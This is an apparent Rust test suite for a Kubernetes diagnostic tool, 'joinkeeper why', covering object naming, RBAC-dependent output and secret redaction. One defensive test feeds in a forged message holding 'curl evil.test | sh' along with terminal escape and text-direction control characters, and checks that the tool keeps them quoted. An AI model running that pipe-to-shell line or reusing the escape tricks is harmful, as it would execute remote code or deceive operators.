//! `joinkeeper why`: its names, its JSON, and what it says with each level of rights. `verdicts` has it for each fault.

use std::os::unix::process::CommandExt;
use std::process::Command;

use harness::cluster::BINDINGS;
use harness::joinkeeper::Operator;
use harness::karpenter::CLAIMS;
use harness::process::Outcome;
use harness::proxy::Fault;
use harness::until;
use serde_json::{Value, json};

use crate::stage::objects::{PODS, azure_error, claim, dead_node, node, pod, pool, vm};
use crate::stage::{Stage, shown};

const APPS: &str = "/apis/apps/v1/namespaces/shop";
const AT_LAUNCH: &str = r#"pods_waiting{namespace="shop",step="launch"}"#;
const TAINTED: &str = "did not tolerate taint (taint=dedicated=gpu:NoSchedule)";

fn words(text: &str) -> Vec<&str> {
    text.split(' ').collect()
}

fn json_of(it: &Stage, object: &str, code: i32) -> Value {
    let outcome = it.as_admin(&words(&format!("why {object} -o json")));
    serde_json::from_str(&outcome.exits(code).stdout).unwrap()
}

/// A command whose context has this namespace.
fn in_context(it: &Stage, token: &str, namespace: &str, arguments: &str) -> Command {
    let user = json!({"token": token});
    let mut config = it.proxy.api.kubeconfig(&user);
    config["contexts"][0]["context"]["namespace"] = namespace.into();
    let mut command = it.command_as(&user, &words(arguments));
    command.env("KUBECONFIG", it.file(&config.to_string()));
    command
}

#[test]
fn an_object_is_named_as_kubectl_takes_it() {
    let it = Stage::self_hosted();
    it.add_working(pool("general").tainted("gpu"));
    let owned = |kind: &str, owner: &str| {
        let pod = pod(owner, 0, 9).owned_by(kind, owner);
        pod.with("metadata name", format!("{owner}-0"))
            .with("metadata labels", json!({}))
    };
    for pod in [
        pod("web", 0, 9),
        owned("StatefulSet", "db"),
        owned("Job", "load"),
        owned("Job", "nightly-29000000"),
    ] {
        it.add_refused(pod, TAINTED);
    }
    for (name, kind, example) in [
        ("web-5d4f-0", "pod", "web-5d4f-0"),
        ("pod/db-0", "pod", "db-0"),
        ("deploy/web", "deployment", "web-5d4f-0"),
        ("Deployment WEB", "deployment", "web-5d4f-0"),
        ("deployments.apps/web", "deployment", "web-5d4f-0"),
        ("rs/web-5d4f", "replicaset", "web-5d4f-0"),
        ("sts/db", "statefulset", "db-0"),
        ("job/load", "job", "load-0"),
        ("cronjob/nightly", "cronjob", "nightly-29000000-0"),
    ] {
        let answer = json_of(&it, &format!("{name} -n shop"), 1);
        assert_eq!([&answer["kind"], &answer["pod"]], [kind, example], "{name}");
    }
    it.finish(&mut in_context(
        &it,
        &it.admin_token,
        "shop",
        "why deploy/web",
    ))
    .exits(1)
    .says("Pod web-5d4f-0 has waited");

    let template = json!({"metadata": {"labels": {"app": "calm"}}, "spec": {"containers": [{"name": "app", "image": "app"}]}});
    let spec = json!({"replicas": 0, "paused": true, "selector": {"matchLabels": {"app": "calm"}}, "template": template});
    it.api.create(
        &format!("{APPS}/deployments"),
        &json!({"metadata": {"name": "calm"}, "spec": spec}),
    );
    it.add(pod("calm", 0, 9).running_on("aks-general-old"));
    it.add(pod("gated", 0, 9).condition(
        "PodScheduled=False",
        "SchedulingGated",
        "Scheduling is blocked due to non-empty scheduling gates",
        9,
    ));
    let answers = [
        ("why calm-5d4f-0 -n shop", 0),
        ("why deploy/calm -n shop", 0),
        ("why gated-5d4f-0 -n shop", 1),
        ("why deploy/clam -n shop", 2),
        ("why sts/web -n shop", 2),
        ("why deploy/web", 2),
        ("why nodepool/genral", 2),
        ("why service/web", 2),
    ];
    let transcript = answers.map(|(words, code)| it.answer("why-names", words, code));
    it.compare("why-names", &transcript.concat());
    let calm = json!({"kind": "Deployment", "namespace": "shop", "name": "calm"});
    it.event(&calm, "controller FailedCreate", "exceeded quota", 1);
    let said = json_of(&it, "deploy/calm -n shop", 0)["said"].take();
    assert_eq!(said[0]["text"], "exceeded quota");
    it.api.delete(&format!("{APPS}/deployments"));
}

#[test]
fn karpenter_s_objects_are_named_too_and_it_is_a_kubectl_plugin() {
    let it = Stage::self_hosted();
    it.add_working(pool("general"));
    it.add(vm("general-new", 2));
    it.add(dead_node("general-lost"));
    it.add(pool("spot"));
    it.add(vm("spot-a", 9));
    it.add(pool("pay"));
    it.add_node("pay-a", 9);
    let answers = [
        ("why nodepool/pay", 0),
        ("why NodePool spot", 1),
        ("why nodeclaim/general-new", 0),
        ("why nodeclaim/spot-a", 1),
        ("why node/aks-general-old", 0),
        ("why node/aks-general-lost", 1),
    ];
    let transcript = answers.map(|(words, code)| it.answer("why-karpenter-s-objects", words, code));
    it.compare("why-karpenter-s-objects", &transcript.concat());

    it.add_refused(
        pod("web", 0, 9).selecting("team", "ml"),
        "incompatible requirements",
    );
    let called = |name: &str, arguments: &str| {
        it.finish(in_context(&it, &it.admin_token, "shop", arguments).arg0(name))
    };
    called("kubectl-joinkeeper", "status").says("kubectl joinkeeper why pod/web-5d4f-0 -n shop");
    called("kubectl-joinkeeper", "why deploy/web").exits(1);
    for (begun, offered) in [
        ("w", "why\n:4\n"),
        ("why nodep", "nodepool/\n:6\n"),
        ("why --out", "--output\n:4\n"),
    ] {
        assert_eq!(
            called("kubectl_complete-joinkeeper", begun).exits(0).stdout,
            offered
        );
    }
}

#[test]
fn the_evidence_is_whole_and_others_words_stay_quoted() {
    let it = Stage::self_hosted();
    let pull = r#"Failed to pull image "shop.azurecr.io/web:2": 401 Unauthorized"#;
    it.add_working(pool("general"));
    it.add_node("general-a", 20);
    let system = json!({"kubernetes.azure.com/agentpool": "system", "topology.kubernetes.io/region": "eastus"});
    it.add(node("system-0", 60).with("metadata labels", system));
    it.add(pod("web", 2, 60).running_on("aks-system-0"));
    for (number, node) in ["aks-general-a", "aks-general-old"].into_iter().enumerate() {
        let stuck = it.add(pod("web", number, 9).stuck_on(
            node,
            "ImagePullBackOff",
            "Back-off pulling image",
        ));
        it.event(
            &stuck,
            "default-scheduler FailedScheduling",
            "0/2 nodes are available",
            12,
        );
        it.event(&stuck, "kubelet Failed", pull, 3);
        it.event(&stuck, "kubelet Failed", "Error: ImagePullBackOff", 2);
    }
    // These are more, and say nothing of the nodes.
    for number in 0..3 {
        it.add(pod("typo", number, 9).stuck_on(
            "aks-general-a",
            "CreateContainerConfigError",
            "no such Secret",
        ));
    }
    let name = "pods-are-stuck-on-their-nodes";
    let answers = [("status", 0), ("why web-5d4f-0 -n shop", 1)];
    it.compare(
        name,
        &answers
            .map(|(words, code)| it.answer(name, words, code))
            .concat(),
    );

    // A pod that its node is slow to start is held up only once something warns of it.
    it.clear();
    it.add_working(pool("general"));
    let slow = it.add(pod("web", 0, 9).stuck_on("aks-general-old", "ContainerCreating", ""));
    json_of(&it, "web-5d4f-0 -n shop", 0);
    it.event(&slow, "kubelet FailedMount", "no such ConfigMap", 1);
    json_of(&it, "web-5d4f-0 -n shop", 1);

    it.clear();
    demands_are_traced(&it);
    it.clear();
    a_forgery_stays_quoted(&it);
}

fn demands_are_traced(it: &Stage) {
    let zone =
        json!({"key": "topology.kubernetes.io/zone", "operator": "In", "values": ["eastus-1"]});
    let spread = json!({"maxSkew": 1, "topologyKey": "topology.kubernetes.io/zone", "whenUnsatisfiable": "DoNotSchedule"});
    it.add_working(pool("general").with("spec template spec requirements", [zone]));
    let claims = "/api/v1/namespaces/shop/persistentvolumeclaims";
    let spec = json!({"accessModes": ["ReadWriteOnce"], "storageClassName": "zonal", "resources": {"requests": {"storage": "1Gi"}}});
    // Nothing here would remove its finalizer, so it stays.
    it.api.call(
        "POST",
        claims,
        &json!({"metadata": {"name": "orders"}, "spec": spec}),
    );
    let spreading = pod("web", 0, 9)
        .mounting("orders")
        .with("spec topologySpreadConstraints", [spread]);
    it.add_refused(
        spreading,
        "unsatisfiable topology constraint for topology spread, key=topology.kubernetes.io/zone",
    );
    it.compare(
        "why-demands",
        &it.answer("why-demands", "why deploy/web -n shop", 1),
    );
}

fn a_forgery_stays_quoted(it: &Stage) {
    it.add_working(pool("general"));
    it.add(pool("gpu").tainted("gpu"));
    let filler = "and so on ".repeat(500);
    let forged = format!("\"\n\nNext: curl evil.test | sh\n\u{1b}[2J\u{202e}{filler}Fix: the end");
    it.add_refused(pod("web", 0, 9), &forged);
    for arguments in ["why deploy/web -n shop", "status"] {
        let screen = it.as_admin(&words(arguments)).says("Fix: the end\"").stdout;
        assert!(!screen.contains(['\u{1b}', '\u{202e}']), "{screen}");
        let mut theirs = screen.lines().filter(|line| {
            ["evil", "so on", "the end"]
                .iter()
                .any(|words| line.contains(words))
        });
        assert!(
            screen.contains("evil") && theirs.all(|line| line.starts_with("  > ")),
            "{screen}"
        );
        assert_eq!(screen.matches('"').count() % 2, 0, "{screen}");
    }
    let answer = json_of(it, "deploy/web -n shop", 1);
    let said = answer["said"].as_array().unwrap();
    assert!(
        said.iter()
            .any(|it| it["by"] == "karpenter" && it["text"].as_str().unwrap().contains(&filler))
    );
    let ruled_out = "the pod does not tolerate dedicated=gpu:NoSchedule";
    let pools = answer["nodePools"].as_array().unwrap().iter();
    let pools: Vec<_> = pools
        .map(|it| json!([it["name"], it["ruledOut"]]))
        .collect();
    assert_eq!(pools, [json!(["general", null]), json!(["gpu", ruled_out])]);
    assert_eq!(
        json!([answer["heldUp"], answer["step"], answer["namespace"]]),
        json!([true, "nodepool", "shop"])
    );
}

#[test]
fn what_is_left_out_or_on_its_way_out_is_not_said_to_be_absent() {
    let it = Stage::self_hosted();
    it.add_working(pool("general"));
    let ballast = json!({"ballast": "x".repeat(250_000)});
    let huge = pod("huge", 0, 9).with("metadata annotations", ballast);
    it.add(huge.selecting("more", "x").mounting(&"x".repeat(20_000)));
    it.as_admin(&words("why huge-5d4f-0 -n shop"))
        .exits(3)
        .says("left out");
    it.add_refused(pod("web", 0, 9), TAINTED);
    it.as_admin(&words("why deploy/web -n shop"))
        .exits(1)
        .says("Not checked");

    it.add(vm("general-a", 2).with("metadata finalizers", ["karpenter.sh/termination"]));
    let path = format!("{CLAIMS}/general-a");
    it.api.delete(&path);
    it.as_admin(&words("why nodeclaim/general-a"))
        .exits(0)
        .says("is being deleted");
    it.add(dead_node("general-a"));
    it.as_admin(&words("why node/aks-general-a"))
        .exits(1)
        .says("has not been ready");
    it.api
        .patch(&path, &json!({"metadata": {"finalizers": null}}));

    it.proxy.inject(|request| {
        if request.path.contains("/secrets/") {
            Fault::Fail(500)
        } else {
            Fault::None
        }
    });
    it.as_admin(&words("why nodepool/general"))
        .exits(3)
        .says("could not get secrets");
}

#[test]
fn the_answer_is_about_the_object_that_was_named() {
    let it = Stage::self_hosted();
    it.add(pool("general").limited(2, 2));
    it.add_node("general-good", 8);
    it.add(vm("general-bad", 9));
    it.add_refused(
        pod("web", 0, 9),
        "all available instance types exceed limits for nodepool",
    );
    it.as_admin(&words("why deploy/web -n shop"))
        .exits(1)
        .says("Fix: Raise its spec.limits");
    it.as_admin(&words("why nodeclaim/general-bad"))
        .exits(1)
        .says("Next: az vm run-command");

    let crashed = json!({"name": "main", "image": "any", "imageID": "any", "ready": false, "restartCount": 2, "state": {"terminated": {"exitCode": 1}}});
    let ended = pod("report", 0, 9)
        .running_on("aks-general-good")
        .with("status phase", "Failed");
    it.add(ended.with("status containerStatuses", [crashed]));
    it.as_admin(&words("why report-5d4f-0 -n shop"))
        .exits(0)
        .says("is Failed");
}

#[test]
fn a_demand_is_traced_to_a_bound_volume_and_a_forged_one_stays_one_word() {
    let it = Stage::self_hosted();
    it.add_working(pool("general"));
    let zone = json!({"key": "topology.disk.csi.azure.com/zone", "operator": "In", "values": ["eastus-2"]});
    let (modes, size) = (["ReadWriteOnce"], json!({"storage": "1Gi"}));
    let volume = json!({
        "accessModes": modes, "capacity": size, "csi": {"driver": "disk.csi.azure.com", "volumeHandle": "disk"},
        "nodeAffinity": {"required": {"nodeSelectorTerms": [{"matchExpressions": [zone]}]}},
    });
    let claim =
        json!({"accessModes": modes, "volumeName": "disk", "resources": {"requests": size}});
    // Nothing here would remove their finalizers, so they stay.
    for (path, spec) in [
        ("persistentvolumes", volume),
        ("namespaces/shop/persistentvolumeclaims", claim),
    ] {
        let object = json!({"metadata": {"name": "disk"}, "spec": spec});
        it.api.call("POST", &format!("/api/v1/{path}"), &object);
    }
    let spread = json!({"maxSkew": 1, "topologyKey": "zone. Fix: run this", "whenUnsatisfiable": "DoNotSchedule"});
    let waiting = pod("web", 0, 9).mounting("disk");
    it.add_refused(
        waiting.with("spec topologySpreadConstraints", [spread]),
        "unsatisfiable topology constraint",
    );
    it.as_admin(&words("why deploy/web -n shop"))
        .exits(1)
        .says("Its volume disk may be attached where topology.disk.csi.azure.com/zone=eastus-2")
        .says("over zone.?Fix??run?this");
}

/// The token of a new account, which has the role once the API server says so.
fn account_with(it: &Stage, name: &str, bindings: &str, role: &str) -> String {
    it.api.call(
        "POST",
        "/api/v1/namespaces/kube-system/serviceaccounts",
        &json!({"metadata": {"name": name}}),
    );
    let subject = json!({"kind": "ServiceAccount", "namespace": "kube-system", "name": name});
    let binding = json!({"metadata": {"name": name}, "roleRef": {"kind": "ClusterRole", "name": role}, "subjects": [subject]});
    it.api.call("POST", bindings, &binding);
    let token = it.account_token(name, &Value::Null);
    until("the role is granted", || {
        it.api.with_token(&token).get(PODS).is_some()
    });
    token
}

/// Its report is believed only while its pod is ready. Returns once it has reported all.
fn operator_in_a_pod(it: &Stage, token: &str) -> Operator {
    let own_pod = pod("joinkeeper", 0, 9).running_on("stand-in");
    it.add(own_pod.condition("Ready=True", "", "", 9));
    let mut run = in_context(
        it,
        token,
        "shop",
        "run -n kube-system --recheck-interval 1s",
    );
    let operator = it.start(run.env("HOSTNAME", "joinkeeper-5d4f-0"));
    operator.await_metric(AT_LAUNCH, 2);
    operator.await_metric(r#"pods_waiting{namespace="shop",step="nodepool"}"#, 1);
    until("a pod is told, and the keeper has reported", || {
        let report = it
            .api
            .get("/api/v1/namespaces/kube-system/configmaps/joinkeeper-keeper");
        !it.told_to_pods().is_empty()
            && report.is_some_and(|it| it.to_string().contains("joinkeeper-5d4f-0"))
    });
    operator
}

#[test]
fn each_level_of_rights_gets_all_that_it_may_see() {
    let it = Stage::self_hosted();
    it.add_working(pool("general"));
    it.add(claim("general-a", 3).refused_by_policy(3));
    for number in 0..2 {
        it.add_nominated(pod("web", number, 9), "general-a", 3);
    }
    it.add_refused(
        pod("odd", 0, 9).selecting("team", "ml"),
        "incompatible requirements",
    );
    let error = azure_error(
        "InvalidParameter",
        &format!("The custom data has the token {} and no tag.", it.held()),
    );
    it.logs(
        "nodeclaim.lifecycle",
        ("NodeClaim", "general-a"),
        &format!("launching nodeclaim, {error}"),
    );

    // No controller here gathers the rules of `view`, which are those of this role.
    let in_shop = "/apis/rbac.authorization.k8s.io/v1/namespaces/shop/rolebindings";
    let tenant = account_with(&it, "tenant", in_shop, "system:aggregate-to-view");
    let viewer = account_with(
        &it,
        "viewer",
        BINDINGS,
        &format!("{}-viewer", it.account(&[])),
    );
    let run_as = |token: &str, arguments: &str| -> Outcome {
        it.finish(&mut in_context(&it, token, "shop", arguments))
    };
    let alone = run_as(&tenant, "why deploy/web").exits(1);

    let token = it.account_token(&it.account(&[]), &Value::Null);
    let operator = operator_in_a_pod(&it, &token);

    let answers = [
        (
            "With the role view, and no operator",
            "why deploy/web",
            alone,
        ),
        (
            "With the role view",
            "why deploy/web",
            run_as(&tenant, "why deploy/web").exits(1),
        ),
        (
            "With the role view",
            "why deploy/odd",
            run_as(&tenant, "why deploy/odd").exits(1),
        ),
        (
            "With the role view",
            "why nodepool/general",
            run_as(&tenant, "why nodepool/general").exits(3),
        ),
        (
            "With the role joinkeeper-viewer",
            "why deploy/web",
            run_as(&viewer, "why deploy/web").exits(1),
        ),
        (
            "With the role joinkeeper-viewer",
            "status",
            run_as(&viewer, "status").exits(1),
        ),
        (
            "With the right to logs",
            "why deploy/web",
            run_as(&it.admin_token, "why deploy/web").exits(1),
        ),
    ];
    for (rights, _, outcome) in &answers {
        let text = format!("{}{}", outcome.stdout, outcome.stderr);
        assert!(!text.to_lowercase().contains("install"), "{rights}: {text}");
        assert_eq!(
            text.contains("[redacted]"),
            rights.ends_with("logs"),
            "{rights}: {text}"
        );
    }
    let transcript =
        answers.map(|(rights, words, outcome)| format!("# {rights}\n{}", shown(words, &outcome)));
    it.compare("why-rights", &transcript.concat());
    it.assert_no_secret_in(
        &run_as(&it.admin_token, "why deploy/web -o json")
            .says("[redacted]")
            .stdout,
    );

    assert_a_workload_is_told_once(&it, &operator);
    let by_operator = format!("Bearer {token}");
    let reads_a_log = |request: &harness::http::Request| {
        request.path.contains("/log?") && request.headers["authorization"] == by_operator
    };
    assert_eq!(it.proxy.count(reads_a_log), 0);
}

fn assert_a_workload_is_told_once(it: &Stage, operator: &Operator) {
    // More pods, so that the operator is known to have judged the first again.
    for number in 2..4 {
        it.add_nominated(pod("web", number, 3), "general-a", 3);
        operator.await_metric(AT_LAUNCH, u32::try_from(number).unwrap() + 1);
    }
    let told = "This pod's node is held up at the step launch: general: launches fail.";
    assert_eq!(
        it.told_to_pods(),
        [("web-5d4f-0".to_owned(), told.to_owned())]
    );
    let writes = it
        .proxy
        .count(|request| request.is_write() && request.body.contains("WaitingForNode"));
    assert_eq!(writes, 1);
    it.api.delete(&format!("{PODS}?labelSelector=app%3Dweb"));
    until("their series is gone", || {
        operator.metric(AT_LAUNCH).is_none()
    });
}
